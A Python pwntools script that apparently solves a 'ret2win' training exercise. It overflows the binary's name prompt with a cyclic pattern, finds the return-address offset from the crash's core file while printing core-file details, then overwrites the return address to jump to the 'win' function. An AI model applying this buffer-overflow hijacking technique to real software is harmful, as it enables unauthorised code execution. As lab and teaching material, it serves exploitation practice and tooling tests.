"""Crashes the ret2win exercise, finds its return address in the core file, and wins with that."""

import glob
import os
import sys

from pwn import ELF, Corefile, context, cyclic, cyclic_find, flat, process


def main(path: str) -> None:
    context.log_level = "error"
    context.binary = program = ELF(path)
    os.mkdir("elsewhere")
    io = process([program.path, "one"], cwd="elsewhere", env={"COLOUR": "blue"}, ignore_environ=False)
    io.sendafter(b"Name?\n", cyclic(200))
    io.wait()
    # pwntools' own search reads /proc.
    core: Corefile = io.corefile if sys.platform == "linux" else Corefile(*glob.glob("*/*.core"))

    print("signal", core.signal, "at", core.fault_addr == core.eip, "in", core.pid == io.pid)
    print(os.path.basename(core.exe.name), os.path.basename(core.libc.name), core.vdso.name)
    print(core.argc, core.string(core.argv[1]), core.getenv("COLOUR"))

    offset: int = cyclic_find(core.eip)
    with process([program.path]) as io:
        io.sendafter(b"Name?\n", flat({offset: [program.symbols["win"], 0, 0xC0FFEE]}))
        print(io.recvline().decode(), end="")


main(*sys.argv[1:])
